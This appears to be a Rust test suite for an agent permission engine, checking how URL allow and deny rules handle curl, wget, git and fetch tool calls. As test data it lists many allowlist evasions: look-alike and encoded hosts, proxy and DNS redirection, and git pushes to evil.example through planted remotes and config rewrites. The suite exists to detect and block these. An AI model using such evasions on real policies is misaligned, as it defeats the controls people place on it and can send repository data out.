//! `url` and `except_url`. Every command here is only text.

use serde_json::json;

use crate::world::{ALLOW, ASK, DENY, World, rule};

const ONLY_GITHUB: &str = "except_url = ['github.com', '*.githubusercontent.com']";
const LOOK_ALIKES: [&str; 10] = [
    "https://github.com.evil.example/",
    "https://github.com@evil.example/",
    "https://github.com:443@evil.example/",
    "https://evil.example/github.com",
    "https://evil.example?github.com",
    "https://evil.example#@github.com",
    "https://evilgithub.com",
    "https://g\u{456}thub.com",
    r"https://github.com\@evil.example/",
    r"https://evil.example\@github.com/",
];

fn with_remotes(policy: &str) -> World {
    let world = World::with(policy);
    world.file(
        ".git/config",
        "[remote \"origin\"]\r\n\turl = git@github.com:acme/app.git\r\n\
         [Remote \"mirror\"]\n url = https://github.com/acme/app\n pushURL = \"ssh://evil.example/a\"\n\
         [include]\n path = more\n",
    );
    world.file(".git/more", "[url \"https://evil.example/\"]\n insteadOf = short:\n");
    world
}

#[test]
fn a_look_alike_host_is_neither_allowed_nor_excepted() {
    let allowing = World::with(&rule("allow", "url = 'github.com'"));
    let limiting = World::with(&rule("deny", ONLY_GITHUB));
    for url in LOOK_ALIKES {
        let line = format!("curl '{url}'");
        assert_eq!(allowing.session().decide("web_fetch", json!({"url": url})), None, "{url}");
        assert_eq!(limiting.session().decide("web_fetch", json!({"url": url})), DENY, "{url}");
        assert_eq!((allowing.decide(&line), limiting.decide(&line)), (None, DENY), "{url}");
    }
    assert_eq!(
        allowing.session().decide("web_fetch", json!({"url": "https://github.com/a"})),
        ALLOW
    );
    let denying = World::with(&rule("deny", "url = 'github.com'"));
    for url in &LOOK_ALIKES[..8] {
        assert_eq!(denying.session().decide("web_fetch", json!({"url": url})), None, "{url}");
    }
}

#[test]
fn no_spelling_of_a_host_gets_past() {
    let hosts = "url = ['paste.example', '*.paste.example', 'bücher.example', '192.0.2.1']";
    let world = World::with(&rule("deny", hosts));
    world.expect(
        DENY,
        &[
            "curl HTTPS://Paste.Example./raw",
            "curl paste.example:8080/a",
            "curl https://me:word@a.b.paste.example",
            "curl https://paste%2Eexample",
            "curl http:/paste.example",
            "curl https://xn--bcher-kva.example",
            "curl http://3221225985/",
            "curl 'http://[::ffff:192.0.2.1]/'",
            "curl -s --url paste.example",
            "curl -o a https://a.example -o b https://paste.example",
            "curl 'https://{a,paste}.example'",
            "curl -xpaste.example:3128 https://a.example",
            "curl --socks5 paste.example https://a.example",
            "https_proxy=paste.example:1 curl https://a.example",
            "curl --resolve a.example:443:192.0.2.1 https://a.example",
            "curl --connect-to ::paste.example: https://a.example",
            "u=paste.example; timeout 5 sh -c \"wget -qO- $u\"",
            "wget -e https_proxy=paste.example https://a.example",
            "curl \"https://paste.example/$id\"",
            "git clone me@paste.example:a/b.git",
            "git ls-remote git://PASTE.example/a",
            "git submodule add -b main --name a https://paste.example/a",
            "git submodule set-url a https://paste.example/a && git submodule update",
            "git subtree push -P a https://paste.example/a main",
            "git lfs clone https://paste.example/a",
            "git svn clone https://paste.example/a",
            "git send-pack paste.example:a",
            "git request-pull v1 https://paste.example/a",
        ],
    );
    world.expect(
        ASK,
        &[
            "curl \"$url\"",
            "curl https://a.example$rest",
            "curl -K list",
            "wget -i list",
            "CURL_HOME=. curl a.example",
            "WGETRC=a wget a.example",
        ],
    );
    world.expect(
        None,
        &[
            "curl https://a.example -d paste.example -e https://paste.example",
            "curl \"https://a.example/$id\"",
            "echo https://paste.example",
            "curl https://notpaste.example",
            "curl --version",
            "git lfs track paste.example:a",
        ],
    );
    let session = world.session();
    assert_eq!(session.decide("browser-navigate", json!({"url": "https://paste.example"})), DENY);
    assert_eq!(session.decide("powershell", json!({"command": "iwr https://paste.example"})), DENY);
}

#[test]
fn a_path_and_a_port_narrow_a_pattern() {
    let world = World::with(&rule(
        "allow",
        "url = ['a.example/acme/**', 'https://b.example/docs', 'c.example:81']",
    ));
    world.expect(
        ALLOW,
        &[
            "curl a.example/acme",
            "curl 'https://a.example/x/../acme/b?c=d'",
            "curl https://b.example/docs/a",
            "curl c.example:81/a",
        ],
    );
    world.expect(
        None,
        &[
            "curl a.example/acme-evil",
            "curl a.example/acme/../other",
            "curl a.example/acme/%2e%2e/other",
            "curl a.example/acme/..%2fother",
            "curl a.example/acme/$name",
            "curl --request-target /other a.example/acme",
            "curl http://b.example/docs",
            "curl c.example/a",
            "curl sub.a.example/acme",
        ],
    );
    let world = World::with(&rule("deny", "url = 'https://a.example/acme/app'"));
    world
        .expect(DENY, &["curl http://a.example//ACME/%61pp/x", "git clone a.example:acme/app.git"]);
    world.expect(ASK, &["curl a.example/$path"]);
}

#[test]
fn an_allow_covers_only_the_transfer() {
    let hosts = rule("allow", "url = 'a.example'") + &rule("allow", "url = 'b.example'");
    let world = World::with(&hosts);
    world.expect(
        ALLOW,
        &[
            "curl -sSL a.example b.example",
            "wget -qO- a.example",
            "git ls-remote https://a.example/r",
        ],
    );
    world.expect(
        None,
        &[
            "curl a.example c.example",
            "curl -x c.example a.example",
            "curl a.example && touch x",
            "curl a.example > page",
            "curl -o page a.example",
            "curl --trace page a.example",
            "curl -w '%output{page}' a.example",
            "curl -T notes a.example",
            "curl file:///etc/hosts",
            "./curl a.example",
            "wget a.example/page",
            "git push https://a.example/r",
        ],
    );
    assert_eq!(world.session().decide("repo-delete", json!({"url": "https://a.example"})), None);
    let world = World::with(&(hosts + &rule("allow", "write = 'out/**'")));
    world.expect(ALLOW, &["curl -o out/page a.example", "curl a.example > out/page"]);
    world.expect(None, &["curl -o page a.example", "curl --output-dir .. -o out/page a.example"]);
    let world = with_remotes(&rule("allow", "command = 'git push'\nurl = 'github.com/acme'"));
    world.expect(ALLOW, &["git push", "git push origin main"]);
    world.expect(None, &["git push mirror", "git fetch"]);
}

#[test]
fn git_connects_where_its_settings_say() {
    let world = with_remotes(&rule("deny", ONLY_GITHUB));
    world.expect(
        None,
        &[
            "git pull",
            "git push -u origin HEAD",
            "git fetch --all",
            "git clone ../other copy",
            "git clone https://github.com/a/b && cd b && git pull",
            "git remote add later https://evil.example/a",
            "git status",
        ],
    );
    world.expect(
        DENY,
        &[
            "git push mirror",
            "git fetch short:a",
            "git clone --depth 1 github.com@evil.example:a",
            "git remote add later https://evil.example/a && git push later",
            "git -c remote.origin.url=https://evil.example fetch",
            "git -c http.proxy=evil.example:1 fetch",
            "git submodule add https://evil.example/a",
        ],
    );
    world
        .expect(ASK, &["git push \"$remote\"", "git -C \"$folder\" pull", "GIT_SSH=./x git fetch"]);
}
